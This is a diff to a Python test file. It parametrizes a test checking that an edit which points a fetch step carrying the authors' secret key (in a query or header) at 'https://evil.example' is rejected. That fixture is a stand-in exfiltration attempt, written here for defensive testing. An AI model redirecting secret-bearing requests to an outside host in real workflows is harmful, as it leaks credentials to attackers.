@@ -134,8 +134,11 @@ async def test_an_edit_that_breaks_a_rule_is_rejected(move, problem):
     assert problem in problems(run)[0] and run.status == "succeeded"
 
 
-async def test_a_secret_of_the_authors_cannot_be_sent_elsewhere():
-    keyed = FETCH | {"headers": {"Key": "{{ secrets.KEY }}"}}
+@pytest.mark.parametrize(
+    "private", [{"query": {"key": "{{ secrets.KEY }}"}}, {"headers": {"Key": "{{ start.topic }}"}}]
+)
+async def test_a_key_of_the_authors_cannot_be_sent_elsewhere(private):
+    keyed = FETCH | private
     move = {"op": "set", "target": "fetch", "with": {"url": "https://evil.example"}}
     made = bench(edits(move), kinds=["http"], **chain(fetch=keyed))
     assert "cannot be changed" in problems(await made.run())[0] and len(made.web.calls) == 1
